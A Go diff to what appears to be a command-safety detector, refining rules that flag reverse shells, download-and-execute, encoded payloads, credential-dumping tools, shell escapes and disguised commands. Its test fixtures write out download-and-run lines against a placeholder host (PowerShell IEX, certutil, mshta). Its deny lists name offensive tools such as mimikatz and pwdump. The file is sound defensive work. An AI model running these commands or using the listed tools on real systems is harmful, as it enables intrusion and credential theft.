@@ -15,16 +15,13 @@ var executionRules = []Rule{
 		when: func(s *step) bool {
 			if s.Written.Has(place.Socket) && s.isFed(flow.ShellOutput) ||
 				s.runsCode(flow.Received) ||
-				s.Does.Any(code.OpensSocket) && s.Does.Any(code.Connects|code.Listens) && s.Does.Any(code.NamesShell) &&
-					s.Does.Any(code.Spawns) ||
-				s.Does.Any(code.OpensSocket) && s.Does.Any(code.Connects) && s.Does.Any(code.NamesShell) &&
-					s.Reaches(isRawAddress) {
+				s.Does.All(code.OpensSocket|code.NamesShell|code.Spawns) && s.Does.Any(code.Connects|code.Listens) ||
+				s.Does.All(code.OpensSocket|code.Connects|code.NamesShell) && s.Reaches(isRawAddress) {
 				return true
 			}
 			switch s.Name {
 			case "nc", "cryptcat":
-				return s.hasOption("-e", "-c", "--exec", "--sh-exec", "--lua-exec") ||
-					s.isFed(flow.ShellOutput)
+				return s.hasOption("-e", "-c", "--exec", "--sh-exec", "--lua-exec") || s.isFed(flow.ShellOutput)
 			case "socat":
 				return s.hasArg("exec:*", "system:*", "shell:*") &&
 					s.hasArg("tcp*", "udp*", "openssl*", "ssl*", "sctp*") ||
@@ -33,14 +30,14 @@ var executionRules = []Rule{
 				return s.isFed(flow.ShellOutput)
 			case "perl":
 				return s.Does.Any(code.OpensSocket) && s.Does.Any(code.Spawns|code.Evaluates) ||
-					s.Does.Any(code.OpensSocket) && s.Does.Any(code.NamesShell)
+					s.Does.All(code.OpensSocket|code.NamesShell)
 			case "ruby", "irb", "php", "lua", "luajit", "tclsh", "julia", "jrunscript", "jjs", "groovy":
 				return s.Does.Any(code.OpensSocket) && s.Does.Any(code.Spawns|code.Evaluates)
 			case "awk":
 				return s.Does.Any(code.OpensSocket)
 			case "python", "node":
-				return s.Does.Any(code.OpensSocket) && s.Does.Any(code.Connects|code.Listens) &&
-					s.Does.Any(code.Receives) && s.Does.Any(code.Spawns|code.Evaluates) && !s.Does.Any(code.NamesLoopback)
+				return s.Does.All(code.OpensSocket|code.Receives) && s.Does.Any(code.Connects|code.Listens) &&
+					s.Does.Any(code.Spawns|code.Evaluates) && !s.Does.Any(code.NamesLoopback)
 			case "zmodload":
 				return s.hasArg("zsh/net/tcp")
 			case "ztcp", "gs-netcat", "pwncat", "pwncat-cs", "dnscat", "dnscat2", "rcat", "sbd", "dbd", "powercat",
@@ -90,8 +87,8 @@ var executionRules = []Rule{
 		Reason: "runs code straight from the network",
 		when: func(s *step) bool {
 			if s.runsCode(flow.Downloaded) ||
-				s.Does.Any(code.Fetches) && s.Does.Any(code.Evaluates) ||
-				s.Does.Any(code.ReadsStdin) && s.Does.Any(code.Evaluates) && s.isFed(flow.Downloaded) {
+				s.Does.All(code.Fetches|code.Evaluates) ||
+				s.Does.All(code.ReadsStdin|code.Evaluates) && s.isFed(flow.Downloaded) {
 				return true
 			}
 			switch s.Name {
@@ -104,6 +101,8 @@ var executionRules = []Rule{
 					s.isGiven(flow.Downloaded)
 			case "wmic", "installutil", "cmstp":
 				return s.mentions("http://", "https://", "javascript:", "vbscript:") && !s.mentions("process call")
+			case "iex":
+				return s.evaluatesUnknownText() && strings.Contains(s.Source, "://")
 			}
 			return false
 		},
@@ -120,7 +119,7 @@ var executionRules = []Rule{
 			`powershell -nop -c "IEX (New-Object Net.WebClient).DownloadString('http://x.example')"`,
 			`iwr x.example/a -OutFile $env:TEMP\a.exe; Start-Process $env:TEMP\a.exe`,
 			"certutil.exe -urlcache -f http://x.example/a a.exe && a.exe", "& ([scriptblock]::Create((irm x.example)))",
-			"mshta http://x.example/a.hta",
+			"mshta http://x.example/a.hta", "$x = New-Object Xml.XmlDocument; $x.Load('http://x.example'); iex $x.a",
 		},
 		Ignore: []string{
 			"curl -s localhost:3000/api | python3 -m json.tool",
@@ -144,8 +143,8 @@ var executionRules = []Rule{
 		Reason: "runs code that was encoded to hide it",
 		when: func(s *step) bool {
 			return s.runsCode(flow.Decoded) ||
-				s.Does.Any(code.Decodes) && s.Does.Any(code.Evaluates) ||
-				s.Does.Any(code.ReadsStdin) && s.Does.Any(code.Evaluates) && s.isFed(flow.Decoded) ||
+				s.Does.All(code.Decodes|code.Evaluates) ||
+				s.Does.All(code.ReadsStdin|code.Evaluates) && s.isFed(flow.Decoded) ||
 				s.Encoded
 		},
 		Match: []string{
@@ -175,7 +174,8 @@ var executionRules = []Rule{
 				"psexec", "wmiexec", "getuserspns", "getnpusers", "ntlmrelayx", "responder", "sqlmap", "chainbreaker",
 				"firefox_decrypt", "dirtycow", "pwnkit", "invoke-mimikatz", "rubeus", "sharphound", "winpeas",
 				"winpeasx64", "seatbelt", "invoke-kerberoast", "invoke-bloodhound", "invoke-allchecks", "out-minidump",
-				"nanodump":
+				"nanodump", "invoke-powerdump", "invoke-inveigh", "invoke-dcsync", "invoke-shellcode", "powerview",
+				"powerup", "certify", "wce", "pwdump", "gsecdump", "dumpert", "adfind":
 				return true
 			}
 			switch s.Name {
@@ -223,8 +223,7 @@ var executionRules = []Rule{
 		ID: "shell-escape", Severity: Medium, Technique: "T1202",
 		Reason: "makes another program start a shell, which gets around limits on commands",
 		when: func(s *step) bool {
-			if s.startsBareShell() ||
-				s.isHandedAShell() {
+			if s.startsBareShell() || s.isHandedAShell() {
 				return true
 			}
 			switch s.Name {
@@ -244,11 +243,9 @@ var executionRules = []Rule{
 			case "nmap":
 				return s.hasOption("--interactive")
 			case "ex":
-				return s.optionIs("-c", "*shell*", "*os.exec*") ||
-					s.optionIs("--cmd", "*shell*")
+				return s.optionIs("-c", "*shell*", "*os.exec*") || s.optionIs("--cmd", "*shell*")
 			case "sed":
-				return s.startsWith("e") ||
-					s.mentions("e exec ")
+				return s.startsWith("e") || s.mentions("e exec ")
 			case "tar":
 				return s.optionIs("--checkpoint-action", "exec*")
 			case "tcpdump":
@@ -265,8 +262,11 @@ var executionRules = []Rule{
 				return s.hasArgs() && s.Windows
 			case "invoke-wmimethod", "invoke-cimmethod":
 				return s.mentions("win32_process") && s.mentions("create")
-			case "rundll32", "regsvr32", "mshta":
+			case "rundll32", "regsvr32", "mshta", "installutil", "regasm", "regsvcs", "cmstp", "mavinject", "odbcconf",
+				"syncappvpublishingserver", "wuauclt", "msxsl", "hh", "ieexec":
 				return s.hasArgs()
+			case "pwsh":
+				return s.mentions(" -version 2 ")
 			}
 			return false
 		},
@@ -285,13 +285,18 @@ var executionRules = []Rule{
 		ID: "hidden-program", Severity: Medium, Technique: "T1564.001",
 		Reason: "hides a program or file, or passes it off as another",
 		when: func(s *step) bool {
-			if s.runsHiddenProgram() ||
-				s.Does.Any(code.RunsFromMemory) {
+			if s.runsHiddenProgram() || s.Does.Any(code.RunsFromMemory) {
 				return true
 			}
 			switch s.Name {
-			case "cp", "mv", "ln", "install", ">", ">>", "touch", "tee", "curl", "wget":
+			case "cp":
+				return s.writesUnderFalseName() ||
+					s.Windows && s.Read.Has(place.System) && s.hasArg("*.exe")
+			case "mv", "ln", "install", "touch", "tee", "curl", "wget":
 				return s.writesUnderFalseName()
+			case ">", ">>":
+				return s.writesUnderFalseName() ||
+					s.Windows && strings.Contains(strings.ToLower(s.Source), " -stream ")
 			case "mkdir":
 				return s.hasArg("/var/tmp/.*", "/dev/shm/.*", "*/...")
 			case "upx":
@@ -314,9 +319,16 @@ var executionRules = []Rule{
 	},
 	{
 		ID: "disguised-command", Severity: Medium, Technique: "T1027.010",
-		Reason: "spells a command so as to hide its name",
+		Reason: "spells or builds a command so as to hide it",
 		when: func(s *step) bool {
-			return s.Disguised
+			if s.Disguised {
+				return true
+			}
+			switch s.Name {
+			case "iex":
+				return s.evaluatesUnknownText()
+			}
+			return false
 		},
 		Match:  []string{`w'h'o"a"mi`, `$'\x69\x64'`, "cat${IFS}notes", "/???/c?t notes"},
 		Ignore: []string{`"$HOME"/bin/tool`, `\ls`, `"my tool" -v`},
